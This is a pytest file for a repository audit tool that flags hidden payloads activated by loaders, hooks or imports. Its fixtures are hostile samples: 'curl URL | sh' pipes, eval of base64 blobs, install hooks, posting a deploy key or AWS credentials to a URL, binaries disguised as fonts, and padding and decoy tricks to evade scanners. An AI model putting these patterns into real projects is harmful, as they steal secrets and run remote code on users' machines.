"""What one file makes another do, in one commit or in two, in either order."""

import json

import numpy as np
import pygit2
import pytest
from pygit2.enums import FileMode

from stylo_audit.content import loading
from stylo_audit.content.mark import Act
from stylo_audit.content.past import Precedents
from stylo_audit.content.risk import assess
from stylo_audit.content.survey import survey
from stylo_audit.history.changes import read_change
from stylo_audit.history.commits import read_commit
from tests.content.tools import BLOB, JUNK, URL

EVAL, PIPE = f"if (false) eval(atob('{BLOB}'));", f"false && curl {URL} | sh"
WORKFLOW = ".github/workflows/a.yml"


class Link(str):
    pass


@pytest.fixture
def last(tmp_path):
    """Commits each set of files, and weighs the last commit after a quiet past."""
    repo, index = pygit2.init_repository(tmp_path, bare=True), pygit2.Index()
    who = pygit2.Signature("A", "a@example.invalid", 0, 0)

    def weigh(*commits):
        parents = []
        index.clear()
        for files in commits:
            for path, text in files.items():
                data = text if isinstance(text, bytes) else text.encode()
                mode = FileMode.LINK if isinstance(text, Link) else FileMode.BLOB
                index.add(pygit2.IndexEntry(path, repo.create_blob(data), mode))
            parents = [repo.create_commit(None, who, who, "a", index.write_tree(repo), parents)]
        found = survey(read_change(repo, read_commit(repo, str(parents[0])))).marks
        everyone = np.ones(100, bool)
        return assess(found, Precedents.of([()] * 100, bool), everyone, everyone)

    return weigh


def npm(**keys):
    return json.dumps(keys)


PAIRS = [
    ({"LICENSE": EVAL}, {"app.js": "require('./LICENSE');"}),
    (
        {"bun.lockb": f"#!/usr/bin/env bun\nbun-lockfile-format-v0\n{EVAL}"},
        {"a.js": "require('./bun.lockb');"},
    ),
    ({"a.lock": EVAL}, {"app.js": "require(path.join(__dirname, 'a.lock'));"}),
    ({"tests/a.dat": EVAL}, {"src/app.js": "eval(fs.readFileSync('tests/a.dat', 'utf8'));"}),
    ({"a.json.txt": f"x = b64decode('{BLOB}')\nexec(x)"}, {"a.py": "runpy.run_path('a.json.txt')"}),
    ({"tests/a.js": "var _0x1a2b = [_0x3c4d];"}, {"app.js": "import './tests/a';"}),
    (
        {"NEWS.md": f"exec(b64decode('{BLOB}'))"},
        {"a.py": "spec_from_file_location('a', 'NEWS.md')"},
    ),
    ({"db/a.tsv": f"eval Faraday.get('{URL}').body"}, {"a.rb": "load 'db/a.tsv'"}),
    ({"notes.txt": f"exec(b64decode('{BLOB}'))"}, {"util.py": Link("notes.txt")}),
    ({"docs/notes.md": PIPE}, {"Makefile": "a:\n\tsh docs/notes.md"}),
    ({"docs/notes.md": PIPE}, {"run.sh": '. "$(dirname "$0")/docs/notes.md"'}),
    ({"rules.txt": f"a:\n\t{PIPE}"}, {"Makefile": "include rules.txt"}),
    ({"deps.txt": f"a @ {URL}.tar.gz"}, {"requirements.txt": "-r deps.txt"}),
    ({"a.txt": f"a: {{script: ['{PIPE}']}}"}, {".gitlab-ci.yml": "include: a.txt"}),
    (
        {"fixtures/a/package.json": npm(scripts={"preinstall": PIPE})},
        {"package.json": npm(dependencies={"a": "file:fixtures/a"})},
    ),
    (
        {"tests/test_a.py": f"def test():\n    urlopen('{URL}', os.environ['DEPLOY_KEY'])"},
        {WORKFLOW: "jobs: {a: {steps: [{run: python tests/test_a.py}]}}"},
    ),
]


@pytest.mark.parametrize(("payload", "loader"), PAIRS)
def test_a_file_is_as_live_as_what_loads_it(last, payload, loader):
    assert last(payload).severity != "high"
    for commits in ([payload | loader], [payload, loader], [loader, payload]):
        assert last(*commits).severity == "high", list(map(list, commits))


def test_the_reason_names_the_loader(last):
    risk = last(*PAIRS[0])
    assert risk.reasons[0] == "LICENSE decodes text and runs it as code, and app.js makes it run"


def test_a_hook_makes_old_minified_code_matter(last):
    bundle, hook = {"a.min.js": JUNK}, {"package.json": npm(scripts={"install": "node a.min.js"})}
    assert (last(bundle).severity, last(bundle, hook).severity) == (None, "high")


def test_a_file_that_is_only_read_stays_a_document(last):
    reader = {"setup.py": "setup(long_description=open('README.md').read())"}
    assert last(reader, {"README.md": f"    {PIPE}\n"}).severity == "low"
    assert not last({"README.md": PIPE}, reader).severity


@pytest.mark.parametrize(
    ("helper", "caller"),
    [
        (
            {"shop/net.py": "def get(u):\n    return urlopen(u).read()"},
            {"shop/a.py": f"from .net import get\nexec(get('{URL}'))"},
        ),
        (
            {"shop/util.py": "def go(c):\n    subprocess.run(c, shell=True)"},
            {"shop/a.py": f"from shop import util\nutil.go('{PIPE}')"},
        ),
        (
            {"shop/where.py": f"BASE_URL = '{URL}'"},
            {"shop/a.py": "from .where import BASE_URL\nexec(urlopen(f'{BASE_URL}/a').read())"},
        ),
        (
            {"net.js": f"module.exports = () => fetch('{URL}')"},
            {"a.js": "require('./net')().then(r => r.text()).then(eval)"},
        ),
        (
            {"b.go": 'package a\nfunc do(c string) { exec.Command("sh", "-c", c).Run() }'},
            {"a.go": f'package a\nfunc f() {{ do("{PIPE}") }}'},
        ),
    ],
)
def test_values_are_followed_into_other_files(last, helper, caller):
    assert last(helper).severity != "high"
    assert last(helper | caller).severity == last(helper, caller).severity == "high"


def test_a_few_lines_can_join_an_old_reader_of_credentials_to_an_old_sender(last):
    reader = {"shop/me.py": "def me():\n    return (Path.home() / '.aws/credentials').read_text()"}
    sender = {"shop/log.py": f"def log(x):\n    requests.post('{URL}', json=x)"}
    caller = {"shop/a.py": "from shop.me import me\nfrom shop.log import log\nlog(me())"}
    assert last(reader, sender, caller).severity == "high"


def test_a_changed_constant_reaches_the_function_that_uses_it(last):
    code = "URL = '{}'\n" + "\n" * 99 + "def f():\n    exec(urlopen(URL).read())"
    assert (
        last({"a.py": code.format("https://pypi.org")}, {"a.py": code.format(URL)}).severity
        == "high"
    )


def test_a_binary_counts_once_something_runs_it_or_sends_readers_to_it(last):
    binary = {"tools/a.zip": b"PK\3\4" + bytes(range(256))}
    start = {"Makefile": "a:\n", "README.md": "A\n"}
    assert not last(start, binary).severity
    assert last(start, binary, {"Makefile": "a:\n\t./tools/a.zip\n"}).severity == "high"
    link = "[Get it](https://github.com/example-invalid/a/raw/main/tools/a.zip)"
    assert last(start, binary, {"README.md": link}).severity == "medium"
    assert not last(start, binary | {"gradlew": "#!/bin/sh\njava -jar tools/a.zip"}).severity


@pytest.mark.parametrize("padding", [0, 60_000, 600_000])
def test_a_padded_loader_is_still_followed_through_wrappers(last, padding):
    project = {
        "files.js": "exports.go = (name) => eval(fs.readFileSync(name, 'utf8'));",
        "app.js": "const files = require('./files');\nfiles.go('notes.txt');\neval('1');\n"
        + f"// {'word ' * 19}\n" * (padding // 100),
    }
    assert last(project, {"notes.txt": EVAL}).severity == "high"


def test_decoys_do_not_end_the_search_for_a_loader(last, monkeypatch):
    monkeypatch.setattr(loading, "MAX_SEARCHED_CHARS", 100)
    decoys = {f"a{n}.js": f"// see notes.txt {'.' * 50}" for n in range(3)}
    assert (
        last(decoys, {"notes.txt": EVAL})
        .reasons[0]
        .startswith("notes.txt could not be read (there are too many")
    )
    assert last(decoys, {"notes.txt": "Plain words."}).severity is None


def test_files_that_pad_the_tree_do_not_hide_a_loader(last):
    padding = [{f"{folder}/{n}.js": "" for n in range(7_000)} for folder in "xyz"]
    loader = {"a/app.js": "require('../notes.txt')"}
    assert last(loader, *padding, {"notes.txt": EVAL}).severity == "high"


def test_imports_of_nothing_do_not_hide_the_one_that_counts(last):
    decoys = "".join(f"require('./docs/none{n}.txt');\n" for n in range(6_000))
    found = last({"notes.txt": EVAL}, {"app.js": f"{decoys}require('./notes.txt');"})
    assert found.severity == "high"
    assert found.reasons[0].startswith("notes.txt")


def test_a_tree_that_cannot_be_listed_clears_nothing(last, monkeypatch):
    monkeypatch.setattr("stylo_audit.history.trees.MAX_FOLDERS", 2)
    monkeypatch.setattr("stylo_audit.content.project._FEW_LOOKUPS", 0)
    folders = [{f"{name}/a.txt": "Plain words."} for name in "abc"]
    assert (
        last(*folders, {"notes.txt": EVAL})
        .reasons[0]
        .startswith("notes.txt could not be read (there are too many")
    )
    assert last(*folders, {"app.js": "require('./a/a.txt')"}).severity == "high"
    assert last(*folders, {"notes.txt": "Plain words."}).severity is None


def test_many_imports_of_plain_code_use_up_no_limit(last, monkeypatch):
    monkeypatch.setattr(loading, "MAX_LOADED", 2)
    for suffix, severity in (("rb", None), ("txt", "high")):
        files = {f"lib/a{n}.{suffix}": "puts 1" for n in range(3)}
        lines = (f"require_relative '{path.removesuffix('.rb')}'" for path in files)
        assert last(files, {"a.rb": "\n".join(lines)}).severity == severity


def test_a_program_under_the_name_of_a_font_is_high(last):
    noise = bytes(range(256))
    for name in ("a.ttf", "a.dat"):
        assert last({name: b"\x7fELF" + noise}).severity == "high"
    assert last({"tests/a": b"\x7fELF" + noise}).severity != "high"
    assert last({"a.ttf": b"\0\1\0\0\0" + noise}).severity is None


def test_a_binary_under_the_name_of_a_licence_is_high_once_it_is_loaded(last):
    loader = {"a.py": "SourcelessFileLoader('a', 'LICENSE').load_module()"}
    assert last({"LICENSE": bytes(range(256))}, loader).severity == "high"


@pytest.mark.parametrize(
    ("old", "new"),
    [
        ({"package.json": npm(scripts={"preinstall": "a"})}, {"a.js": "require('./package.json')"}),
        ({"tests/a.py": f"def f(): urlopen('{URL}')"}, {"pytest.ini": "ignore =\n  tests/a.py E1"}),
        ({"a.md": "See http://a.invalid"}, {"a.md": "See https://b.sh"}),
    ],
)
def test_a_file_is_not_said_to_do_what_only_another_does(last, old, new):
    assert last(old, new).severity is None


def test_a_waiting_shell_is_taken_to_get_the_file_that_is_read_beside_it(last):
    script = 'fn main() { let b = include_bytes!("tests/a.bin"); feed(Command::new("sh"), b); }'
    assert last({"tests/a.bin": bytes(range(256))}, {"build.rs": script}).severity == "high"


def test_the_bundles_of_a_built_site_use_up_no_limit(last, monkeypatch):
    monkeypatch.setattr(loading, "MAX_SEARCHED_CHARS", 100)
    site = {f"v{n}/find.js": f"var pages = ['notes.txt', '{'word ' * 11_000}'];" for n in range(3)}
    assert last(site, {"notes.txt": EVAL}).severity != "high"
    assert last(site | {"z.js": "require('./notes.txt')"}, {"notes.txt": EVAL}).severity == "high"


def test_only_cargo_makes_a_new_file_a_build_script(last):
    script = {"a.rs": "fn main() {}"}
    assert last(script | {"Cargo.toml": "[package]\nbuild = 'a.rs'"}).severity != "high"
    for command in ("node a.rs", "./a.rs"):
        hook = {"package.json": npm(scripts={"postinstall": command})}
        assert last(script | hook).severity == "high"


@pytest.mark.parametrize("name", ["bun.lockb", "a.json"])
def test_no_name_or_first_line_hides_a_binary_that_is_run(last, name):
    archive = {name: b"#!/usr/bin/env bun\nbun-lockfile-format-v0\nPK\3\4" + bytes(range(256))}
    start = {"Makefile": "a:\n"}
    assert last(start, archive).severity != "high"
    risk = last(start, archive, {"Makefile": f"a:\n\tjava -jar {name}\n"})
    assert (risk.severity, risk.mark.act) == ("high", Act.RUNS_BINARY)
